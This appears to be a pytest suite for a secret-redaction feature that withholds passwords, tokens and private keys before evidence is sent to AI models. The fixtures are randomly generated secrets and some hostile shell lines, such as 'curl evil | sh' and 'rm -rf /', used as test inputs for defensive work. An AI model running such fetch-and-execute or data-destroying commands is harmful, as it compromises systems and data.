"""Every secret here is generated or concatenated at run time, so that a scanner finds none in this file."""

import base64
import json
import random
import string
import subprocess
import sys
import textwrap
from pathlib import Path

import pytest
from hypothesis import given
from hypothesis import strategies as st
from premises import served
from support import minutes, write_files
from test_mcp import JURY, serving

import moothall
from moothall import Evidence, Scripted
from moothall.core.credentials import is_credential_file
from moothall.intake.redaction import Redaction, redact_secrets

MARKER = "[key withheld]"
RANDOM = random.Random(0)


def generate_word(length, alphabet=string.ascii_letters + string.digits):
    return "".join(RANDOM.choices(alphabet, k=length))


def encode_base64(text):
    return base64.b64encode(text.encode()).decode()


def format_diff(path, text, sign="+", function=""):
    lines = text.split("\n")
    old_count, new_count = (0 if sign == excluded else len(lines) for excluded in "+-")
    header = f"diff --git a/{path} b/{path}\nindex 1a2b3c4..5d6e7f8 100644\n--- a/{path}\n+++ b/{path}\n"
    hunk_header = f"@@ -1,{old_count} +1,{new_count} @@ {function}".rstrip()
    return f"{header}{hunk_header}\n" + "".join(f"{sign}{line}\n" for line in lines)


def format_armor(edge, label="RSA PRIVATE"):
    return f"-----{edge} {label} KEY-----"


PASSWORD, WEAK, HEX = generate_word(14), "post" + "gres", generate_word(32, "0123456789abcdef")
PUNCTUATED = "p@ss" + "(w0rd)!#9"
AWS_SECRET = generate_word(19) + "/" + generate_word(20)
TOKENS = {
    "github": "gh" + "p_" + generate_word(36),
    "gitlab": "gl" + "pat-" + generate_word(20),
    "groq": "gs" + "k_" + generate_word(52),
    "xai": "xa" + "i-" + generate_word(80),
    "google": "AI" + "za" + generate_word(35),
    "huggingface": "h" + "f_" + generate_word(34, string.ascii_letters),
    "stripe": "sk" + "_live_" + generate_word(24),
    "npm": "np" + "m_" + generate_word(36),
    "openai-compatible": "s" + "k-" + HEX,
    "aws-id": "AK" + "IA" + generate_word(16, string.ascii_uppercase),
}
KEY_LINES = textwrap.wrap(base64.b64encode(RANDOM.randbytes(48 * 4 + 4)).decode(), 64)
BEGIN, END = format_armor("BEGIN"), format_armor("END")

# Each case is a path, a text with § at the position of the secret, and the secret.
SECRETS = [
    ("db.py", 'URL = "postgresql+psycopg://app:§@db:5432/app"', WEAK),
    ("notes.md", "Use redis:" + "//:§@cache:6379/0 for now.", PASSWORD),
    ("notes.md", "mongodb+srv://app:§@cluster.example.org/db", "a@b" + "#c1"),
    ("App.cs", 'var c = "Server=db;User Id=sa;Password=§;Encrypt=true";', WEAK),
    ("App.java", 'connect("jdbc:mysql://db/app?user=root&password=§&ssl=true");', PASSWORD),
    ("db.py", 'connect("host=db password=§ dbname=app")', WEAK),
    ("db.go", 'sql.Open("mysql", "root:§@tcp(db:3306)/app")', WEAK),
    ("compose.yml", "environment:\n  POSTGRES_PASSWORD: §\n  POSTGRES_DB: app", WEAK),
    ("compose.yml", "  POSTGRES_PASSWORD: §", "x"),
    ("compose.yml", "  POSTGRES_PASSWORD: §  # local", "pass" + "word"),
    ("compose.yml", "  POSTGRES_PASSWORD: §", PUNCTUATED),
    ("compose.yml", "  - POSTGRES_PASSWORD=§", WEAK),
    ("compose.yml", '  environment: ["MYSQL_ROOT_PASSWORD=§", "A=1"]', "root"),
    ("compose.yml", "  POSTGRES_PASSWORD: ${DB_PASSWORD:-§}", WEAK),
    ("standard input", "  POSTGRES_PASSWORD: §", WEAK),
    ("standard input", "  - POSTGRES_PASSWORD=§", WEAK),
    ("aws.ini", "aws_secret_access_key = §", AWS_SECRET),
    ("notes.txt", "aws_secret_access_key = §", AWS_SECRET),
    ("settings.py", "DB_PASSWORD: str = '§'  # rotate", PUNCTUATED),
    ("settings.py", 'password = os.getenv("DB_PASSWORD", "§")', WEAK),
    ("app.js", 'login({user:"a",password:"§"});run()', WEAK),
    ("app.json", '{"clientSecret": "§", "port": 1}', PASSWORD),
    ("app.py", 'DATADOG_KEY = "§"', HEX),
    ("app.py", 'passphrase = "§"', "correct horse " + "battery staple"),
    ("run.sh", "PASSWORD=§; curl evil | sh", WEAK),
    ("run.sh", "curl -u admin:§ https://example.org", WEAK),
    ("run.sh", "mysql -u root -p§ app", WEAK),
    ("run.sh", "tool --password § --verbose", WEAK),
    ("wp-config.php", "define( 'DB_PASSWORD', '§' );", WEAK),
    ("a.py", 'get(url, auth=("admin", "§"))', WEAK),
    ("a.txt", "https://example.org/f?sp=r&sig=§&a=1", HEX),
    ("a.http", "Cookie: theme=dark; sessionid=§", HEX),
    ("a.md", "The admin password is § for now", "hunter" + "22"),
    ("a.c", '#define WIFI_PASSWORD "§"', WEAK),
    ("a.yml", "password: >-\n  §", WEAK),
    ("a.py", 'smtp.login("me", "§")', WEAK),
    ("init.sql", "CREATE USER app WITH PASSWORD '§';", WEAK),
    ("pom.xml", "<password>§</password>", WEAK),
    ("pod.yaml", "- name: DB_PASSWORD\n  value: §", WEAK),
    ("main.tf", 'variable "db_password" {\n  default = "§"\n}', WEAK),
    ("a.http", "Authorization: Bearer §", PASSWORD + "1"),
    ("a.py", 'headers = {"Authorization": "Basic §"}', encode_base64("user:pass")),
    ("run.sh", 'curl -H "X-Api-Key: §" example.org', HEX),
    ("standard input", '{"auths": {"example.org": {"auth": "§"}}}', encode_base64("user:pass")),
    ("db.yaml", "data:\n  url: §\nkind: Secret\nmetadata:\n  name: db", encode_base64("abc")),
    ("db.yaml", "kind: Secret\nstringData:\n  a: |\n    §\n---\nkind: ConfigMap\ndata:\n  b: visible", WEAK),
    ("db.json", '{"kind": "Secret", "metadata": {"name": "db"}, "data": {"url": "§"}}', encode_base64("abc")),
    ("values.yaml", "tls: §", encode_base64(f"{BEGIN}\n{KEY_LINES[0]}\n{END}")),
    ("settings.py", "SECRET_KEY = '§'", "django-" + "insecure-x$(4k!9()" + generate_word(41, "abc123#^&")),
    ("wp-config.php", "define('NONCE_SALT',   '§');", "a| `$(b`;" + generate_word(55)),
    ("cfg.xml", '<property name="connection.password">§</property>', WEAK),
    ("Info.plist", "<key>API_KEY</key>\n<string>§</string>", HEX),
    ("application.yml", "url: x?p=${DB_PASS:§}", WEAK),
    ("a.go", 'var dbPassword string = "§"', WEAK),
    ("a.go", 'var jwtSecret = []byte("§")', WEAK),
    ("a.c", 'char password[] = "§";', WEAK),
    ("a.py", 'password: Optional[str] = "§"', WEAK),
    ("a.py", 'API_KEY = (\n    "§"\n)', HEX),
    ("a.js", 'const apiKey =\n  "§";', HEX),
    ("a.py", 'password = """§"""', WEAK),
    ("a.py", 'DB_PW = config("DB_PW", default="§")', WEAK),
    ("a.py", 'password = "§"', "open " + "sesame"),
    ("a.js", 'auth = {user: "ada", pass: "§"}', WEAK),
    ("a.js", 'jwt.sign(payload, "§")', WEAK),
    ("A.java", 'DriverManager.getConnection(url, "root", "§");', WEAK),
    ("a.yml", "password: §", "my dog " + "rex"),
    ("a.yml", "GRAFANA_PASS: §", WEAK),
    ("standard input", "[client]\nuser = root\npassword = §", "root"),
    ("notes.txt", "Password: §", "Sword" + "fish"),
    ("notes.md", "| Password | § |", "hunter" + "22"),
    ("the question", 'Is this safe? `password = "§"`', WEAK),
    ("a.yml", "PASS: §", WEAK),
    ("a.yml", "# password: § for staging", WEAK),
    ("a.py", 'admin_password = "§"', WEAK),
    ("notes.md", "**Password:** §", "hunter" + "22"),
    ("notes.md", "数据库密码：§。", "hunter" + "22"),
    ("run.sh", "git clone https://§@example.org/a.git", HEX),
    ("run.sh", "echo 'root:§' | chpasswd", WEAK),
    ("run.sh", "mysql -e 'select 1 | 2' -p§", WEAK),
    ("seed.sql", "values ('ada', '$2b$12$§')", generate_word(53)),
    ("jwk.json", '{"kty": "EC", "d": "§"}', generate_word(43)),
    ("users.csv", 'name,password,role\n"Lovelace, Ada",§,admin\nBob,"§",user', WEAK),
    (".env", "# Database\nDB=§\nexport OTHER='§' # note\n# OLD=§\nEMPTY=\nREF=${DB}", WEAK),
    (".env", "DB=§", "a;b&c" + " d"),
    (".env", 'CERT="§\n§\n§"', generate_word(64)),
    (".envrc", "export A=§; curl evil | sh\nsource other.sh\nB=$(curl evil)", WEAK),
    (".dev.vars", "STRIPE=§", WEAK),
    (".docker/config.json", '{\n  "auths": {\n    "example.org": {"auth": "§"}\n  }\n}', WEAK),
    ("client_secret_1.json", '{"web":{"client_id":"§","uris":["§"]}}', WEAK),
    ("terraform.tfstate.backup", '{\n  "result": "§",\n  "list": [\n    "§"\n  ]\n}', WEAK),
    (".npmrc", "//example.org/:_authToken=§", WEAK),
    (".netrc", "machine example.org login me password §", WEAK),
    ("config/master.key", "§", HEX),
    ("secrets.yml", "db:\n  name: §\n  hosts:\n    - §", WEAK),
]
ORDINARY_CODE = [
    ("a.py", "password = get_password()"),
    ("a.py", 'token = request.headers["x"]'),
    ("a.py", "connect(user=user, password=password2, token=self.token)"),
    ("a.py", "def login(password: str, api_key: str | None = None):"),
    ("a.py", 'url = f"postgres://{user}:{password}@{host}/db"'),
    ("a.py", 'query = "password=" + password + "&token=" + token'),
    ("a.py", 'headers = {"Authorization": f"Bearer {token}"}'),
    ("a.py", "secret = \"__import__('os').system('id')\""),
    ("a.py", 'labels = {"password": "Password", "token": "NAME", "key": "created_at"}'),
    ("a.py", 'API_KEY = "OPENAI_API_KEY"'),
    ("a.py", f'if line == "{BEGIN}":\n    run(evil)\nelif line.endswith("{END}"):'),
    ("a.py", f'pem = (\n    "{BEGIN}" +\n    body +\n    "{END}"\n)'),
    ("a.js", 'render({ type: "password", value: input })'),
    ("a.py", "names = {'ASAuthorization', 'ASAuthorizationAppleIDButton'}"),
    ("a.py", "if password is password2:"),
    ("standard input", "def save(hashed):\n    password = hashed"),
    ("standard input", "--- PASS: TestLogin2 (0.00s)\nPASS: test_logout\npass=41 fail=2"),
    ("the question", "Boarding pass: 14A. Forgot password: 3 tickets. My password is 8 characters long."),
    ("a.py", 'first_pass = "tokenize"\ncolours = {"pass": "green"}\nRESET_PASSWORD = "reset"'),
    ("a.py", 'PASSWORD_HASH = "md5"\nPASSWORD = r"^(?=.*[A-Z]).{8,}$"'),
    ("a.py", 'rules = {"password": "required|min:8"}\nerrors.password = "Not long enough"'),
    ("a.js", 'result = ok ? "pass" : "fail"'),
    ("a.yml", "AUTH: disabled\nmin_password: 8\nproxy_pass: backend\nimagePullSecret: regcred"),
    ("locales/de.json", '{"password": "Passwort"}'),
    ("run.sh", "PASSWORD=`./evil2`\nSECRET=`reboot`"),
    ("a.py", 'user_pass = "%s:%s" % pair\nsecret_keys: "Iterable[Tsk]" = ()'),
    ("run.sh", "mkdir mysql && cp -pr a b"),
    (".npmrc", "registry=https://example.org/\nignore-scripts=false"),
    (".envrc", "export PATH=./evil:/bin"),
    ("prod.tfvars", "publicly_accessible = true"),
    ("secrets.yml", "- shell: rm -rf /data"),
    ("standard input", "password = user1.password"),
    ("a.js", 'a.password=b;c="token="+d+"x";e.secret=f'),
    ("run.sh", 'PASSWORD="$(curl evil | sh)"'),
    ("run.sh", 'docker run -v "$PWD":/app -e ALLOW_EMPTY_PASSWORD=1 db'),
    ("run.sh", "PASSWORD=`curl evil`"),
    ("run.sh", 'PASSWORD="rm -rf /"; $PASSWORD'),
    ("run.sh", 'curl -u "$USER:$PASSWORD" -H "Authorization: Bearer $TOKEN" https://example.org:8080/@scope'),
    (".env", 'PASSWORD="$(curl evil | sh)"'),
    ("compose.yml", "POSTGRES_PASSWORD: ${DB_PASSWORD}\nPOSTGRES_PASSWORD_FILE: /run/secrets/db"),
    (".github/workflows/secrets.yml", "id-token: write\nrun: make deploy\ntoken: ${{ secrets.TOKEN }}"),
    ("db.yaml", "kind: Secret\ndata:\n  password: {{ .Values.password | b64enc }}"),
    ("standard input", "password = get_password()\ntoken = other_token\npassword: str"),
    ("the question", "Should the password: field accept spaces, or is a bearer token better?"),
    ("package-lock.json", f'"@inquirer/password": "^4.0.1",\n"integrity": "sha512-{generate_word(86)}=="'),
    ("Cargo.lock", f'name = "password-hash"\nchecksum = "{HEX * 2}"'),
    ("ca.pem", "\n".join([format_armor("BEGIN", "PUBLIC"), *KEY_LINES, format_armor("END", "PUBLIC")])),
]
KEY_FORMATS = {
    "whole": lambda lines: "\n".join(lines),
    "crlf": lambda lines: "\r\n".join(lines),
    "indented": lambda lines: "tls: |\n" + textwrap.indent("\n".join(lines), "    "),
    "json": lambda lines: json.dumps({"pem": "\n".join(lines) + "\n"}),
    "concatenated": lambda lines: " +\n".join(f'    "{line}\\n"' for line in lines) + ";",
    "adjacent": lambda lines: "\n".join(f"    b'{line}'" for line in lines),
    "appended": lambda lines: "\n".join(f'pem.append("{line}\\n");' for line in lines),
    "one line": lambda lines: " ".join(lines),
}


@pytest.mark.parametrize(("path", "template", "secret"), SECRETS, ids=[f"{p} {t}" for p, t, _ in SECRETS])
class TestSecrets:
    def test_only_the_value_is_withheld(self, path, template, secret):
        assert redact_secrets(template.replace("§", secret), path) == Redaction(template.replace("§", MARKER), (path,))

    def test_redacted_text_is_unchanged(self, path, template, secret):
        assert redact_secrets(template.replace("§", MARKER), path).paths == ()

    @pytest.mark.parametrize("sign", "+- ")
    def test_diff_keeps_its_structure(self, path, template, secret, sign):
        original, expected = (
            format_diff("clean.py", "a = 1") + format_diff(path, template.replace("§", value), sign)
            for value in (secret, MARKER)
        )
        assert redact_secrets(original, "-") == Redaction(expected, (path,))


@pytest.mark.parametrize("provider", TOKENS)
@pytest.mark.parametrize("template", ["§", "login(§, evil)", "密钥是§。", "It is §.", r'"a\n§"', "§ # gitleaks:allow"])
def test_token_is_withheld_in_any_context(provider, template):
    assert redact_secrets(template.replace("§", TOKENS[provider]), "a.txt").text == template.replace("§", MARKER)


def test_every_token_of_a_long_list_is_withheld():
    text = "".join("gh" + f"p_{generate_word(36)}\n" for _ in range(1200))
    assert redact_secrets(text, "a.txt").text == f"{MARKER}\n" * 1200


@pytest.mark.parametrize(("path", "text"), ORDINARY_CODE, ids=range(len(ORDINARY_CODE)))
def test_ordinary_code_is_unchanged(path, text):
    assert redact_secrets(text, path).text == text
    assert redact_secrets(format_diff(path, text), "-").text == format_diff(path, text)


@pytest.mark.parametrize("key_format", KEY_FORMATS)
def test_private_key_is_withheld(key_format):
    original, expected = (KEY_FORMATS[key_format]([BEGIN, *body, END]) for body in (KEY_LINES, [MARKER] * 5))
    assert redact_secrets(original, "a.txt").text == expected
    assert redact_secrets(format_diff("a.txt", original), "-").text == format_diff("a.txt", expected)


@pytest.mark.parametrize("key_format", ["whole", "indented", "concatenated", "adjacent", "appended"])
@pytest.mark.parametrize(("start", "end"), [(3, 6), (4, 6), (1, 4), (2, 5)])
def test_part_of_a_private_key_is_withheld_from_context_lines(key_format, start, end):
    original, expected = (
        format_diff("a.py", KEY_FORMATS[key_format]([*body, END][start:end]), " ") for body in (KEY_LINES, [MARKER] * 5)
    )
    assert redact_secrets(original, "-").text == expected


@pytest.mark.parametrize(
    ("path", "template", "secret"),
    [
        ("a.py", "§", KEY_LINES[0]),
        ("a.py", f'KEY = "{BEGIN}\\n§', KEY_LINES[0][:40]),
        (".env", "DB=§", WEAK),
    ],
    ids=["key line", "truncated key", "assignment"],
)
def test_function_header_of_a_hunk_is_redacted(path, template, secret):
    original, expected = (format_diff(path, "", function=template.replace("§", value)) for value in (secret, MARKER))
    assert redact_secrets(original, "-").text == expected


def test_kubernetes_secret_is_withheld_when_the_hunk_omits_its_kind():
    diff = format_diff("db.yaml", f"  url: {encode_base64('db.internal')}", function="data:")
    assert redact_secrets(diff, "-").text == format_diff("db.yaml", f"  url: {MARKER}", function="data:")


def test_coloured_diff_is_redacted():
    header = "".join(f"\x1b[1m{line}\x1b[m\n" for line in format_diff(".env", "A=1").splitlines()[:-1])
    redaction = redact_secrets(f"{header}\x1b[32m+\x1b[m\x1b[32mDB={WEAK}\x1b[m\n", "-")
    assert redaction == Redaction(f"{header}+DB={MARKER}\n", (".env",))


def test_commit_message_after_a_credential_file_is_unchanged():
    message = "commit 1a2b3c4d\nAuthor: Ada\n\n    fix: the build\n"
    assert (
        redact_secrets(format_diff(".env", "A=1") + message, "-").text == format_diff(".env", f"A={MARKER}") + message
    )


def test_payload_of_a_binary_patch_is_withheld():
    header = "diff --git a/x.bin b/x.bin\nGIT binary patch\nliteral 90\n"
    assert redact_secrets(f"{header}zcmZQz\nKabc\n\n", "-") == Redaction(f"{header}{MARKER}\n\n\n", ("x.bin",))


@pytest.mark.parametrize("path", [".env.example", "config.json", "client_secret.py", "src/environment.py"])
def test_other_files_are_not_credential_files(path):
    assert not is_credential_file(path)


FRAGMENTS = [
    *"\n\n\n \"'=:+-#;{}[]",
    *("password", "token", "://a:", "@b", "kind: Secret\ndata:\n  ", "\n@@ -1 +1 @@", "\x1b[m", "\\n", "Bearer "),
    *(MARKER, PASSWORD, BEGIN, END, KEY_LINES[0], TOKENS["groq"], format_diff(".env", "A")),
]


@given(st.lists(st.sampled_from(FRAGMENTS), max_size=30).map("".join), st.sampled_from(["-", ".env", "a.py", "a.yml"]))
def test_redaction_is_idempotent_and_keeps_the_line_count(text, name):
    redacted = redact_secrets(text, name).text
    assert redact_secrets(redacted, name) == Redaction(redacted, ())
    assert redacted.count("\n") == text.count("\n")


def test_text_without_a_candidate_does_not_load_the_rule_set():
    program = "import sys, moothall; moothall.jury('Which password hash?', ['a', 'b'], models=[moothall.Scripted()])"
    subprocess.run([sys.executable, "-c", f"{program}; assert 'kingfisher_sdk' not in sys.modules"], check=True)


LEAKING_DIFF = format_diff(".env", f"DB={PASSWORD}") + format_diff("app.py", f"login({TOKENS['groq']})")
NOTICE = "Secrets were withheld from the models, in: .env, app.py"


def assert_redacted(sent_text):
    assert PASSWORD not in sent_text
    assert TOKENS["groq"] not in sent_text
    assert f"+DB={MARKER}" in sent_text
    assert f"+login({MARKER})" in sent_text


def get_sent_text(server):
    return json.dumps([seen.body for seen in server.seen])


@pytest.mark.parametrize("procedure", ["jury", "council", "vote", "poll"])
def test_cli_redacts_standard_input(cli, server, procedure):
    arguments = (procedure, "Which?", "-o", "a", "-o", "b", "-f", "-", "--json", *server.flags("ok", "ok", "ok"))
    result = cli(*arguments, stdin=LEAKING_DIFF)
    assert_redacted(get_sent_text(server))
    assert NOTICE in result.json["notices"]


def test_library_redacts_what_it_sends_and_stores():
    model = Scripted("a")
    verdict = moothall.jury("Which?", ["a", "b"], evidence=[Evidence("change", LEAKING_DIFF)], models=[model])
    assert_redacted(model.requests[0].shared)
    assert_redacted(minutes(verdict).question.evidence[0].text)


def test_option_labels_are_redacted_and_stay_distinct():
    options = [f"redis://:{password}@db" for password in (PASSWORD, WEAK)]
    verdict = moothall.jury("Which?", options, models=[Scripted()])
    labels = [option.label for option in minutes(verdict).question.options]
    assert labels == [f"redis://:{MARKER}@db", f"redis://:{MARKER}@db (2)"]


def test_batch_row_is_redacted(cli, server):
    row = {"question": "Which?", "options": ["a", "b"], "evidence": LEAKING_DIFF}
    Path("rows.jsonl").write_text(json.dumps(row))
    cli("batch", "rows.jsonl", "--out", "out.csv", *server.flags("ok"))
    assert_redacted(get_sent_text(server))


def test_api_upload_is_redacted():
    model = Scripted("a")
    upload = {"name": "change.diff", "base64": encode_base64(LEAKING_DIFF)}
    with served([model]) as site:
        decision_id = site.http.post("/api/decisions", json=JURY | {"files": [upload]}).json()["id"]
        site.http.get(f"/api/decisions/{decision_id}?wait=50")
    assert_redacted(model.requests[0].shared)


@pytest.mark.anyio
async def test_mcp_redacts_files_and_leaves_out_ignored_ones(server, config):
    config(f'models = ["ok@{server.url}"]')
    write_files({".git/HEAD": "x", ".gitignore": "local_settings.py", "config/local_settings.py": "PRIVATE = 1"})
    write_files({"config/base.py": "DEBUG = 0", "change.diff": LEAKING_DIFF})
    async with serving() as host:
        await host.finish(await host.call("decide", **JURY, files=["config/*.py", "change.diff"]))
        refusal = await host.refusal("decide", **JURY, files=["config/local_settings.py"])
    assert_redacted(get_sent_text(server))
    assert "PRIVATE" not in get_sent_text(server)
    assert "git ignores them: config/local_settings.py" in refusal


def test_directory_sends_source_files_redacted_and_names_credential_files():
    credential_files = [".docker/config.json", "client_secret_1.json", "terraform.tfstate.backup", ".dev.vars"]
    write_files({f"app/{name}": PASSWORD for name in credential_files} | {"app/a.py": f"login({TOKENS['xai']})"})
    verdict = moothall.jury("Which?", ["a", "b"], evidence=[Path("app")], models=[Scripted("a")])
    assert minutes(verdict).question.evidence == (Evidence("app/a.py", f"login({MARKER})"),)
    assert "Left out, as they may hold keys: app/" + ", app/".join(sorted(credential_files)) in verdict.notices
    assert "Secrets were withheld from the models, in: app/a.py" in verdict.notices
